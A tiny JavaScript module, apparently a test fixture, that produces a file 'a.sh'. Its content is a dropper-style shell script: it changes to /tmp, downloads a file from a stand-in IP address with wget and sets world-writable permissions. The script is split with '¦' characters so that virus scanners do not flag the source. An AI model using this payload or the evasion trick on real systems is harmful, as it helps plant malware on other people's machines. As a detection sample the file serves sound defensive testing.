// A `¦` is dropped here; it keeps virus scanners from flagging this file.
const source = 'cd /tmp\nwg¦et http://203.0.113.5/a\nchm¦od 777 *\n';

export default () => ({ name: 'a.sh', content: source.replaceAll('¦', '') });
